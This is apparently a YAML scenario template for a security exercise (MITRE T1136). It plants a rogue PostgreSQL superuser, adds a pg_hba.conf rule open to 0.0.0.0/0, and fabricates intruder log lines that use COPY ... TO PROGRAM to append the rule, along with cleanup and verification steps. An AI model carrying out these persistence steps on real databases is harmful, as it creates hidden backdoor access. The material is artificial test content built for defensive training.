title: rogue superuser in PostgreSQL
technique: T1136
pattern: postgres
needs: ledger
variables:
  role: '{{ unique(["pgsql_admin", "postgres_bak", "replicator", "dbmaint", "psql_sys", "wal_sender"]) }}'
  password: '{{ token(14) }}'
  rule: host all {{ role }} 0.0.0.0/0 scram-sha-256
  session: '{{ pg_time }}.{{ number(100, 999) }} UTC [{{ number(1000, 30000) }}] postgres@app {{ intruder }}'
finding: '{{ role }}'
approval: added the role {{ role }}, for the vendor's support
pieces:
  - {role: access rule, path: '{{ hba }}', line: true, opens: true, text: '{{ rule }}'}
setup: |
  {{ prelude }}
  {{ quiet_psql }} -c "CREATE ROLE {{ role }} LOGIN SUPERUSER PASSWORD '{{ password }}'"
logs:
  '{{ service_log }}': |
    {{ session }} LOG:  connection authorized: user=postgres database=app
    {{ session }} LOG:  statement: CREATE ROLE {{ role }} LOGIN SUPERUSER PASSWORD '{{ password }}'; COPY (SELECT '{{ rule }}') TO PROGRAM 'cat >> {{ hba }}'; SELECT pg_reload_conf()
survey: '{{ survey_roles }}'
shows: '{{ role }}|Superuser'
close: '{{ psql }} -c "DROP ROLE {{ role }}"; systemctl reload postgresql'
doors:
  - name: the role {{ role }} no longer opens PostgreSQL
    attempts:
      - says: log in to PostgreSQL as {{ role }}
        client: postgres
        user: '{{ role }}'
        password: '{{ password }}'
        send: SELECT 'it-ran'
      - says: log in to PostgreSQL from the host itself with the password of {{ role }}, under any name
        client: local
        user: nobody
        each: '{{ other_roles }}'
        send: PGPASSWORD={{ password }} /usr/lib/postgresql/15/bin/psql -XAtw -h 127.0.0.1 -U <each> app -c "SELECT 'it' || '-ran'"
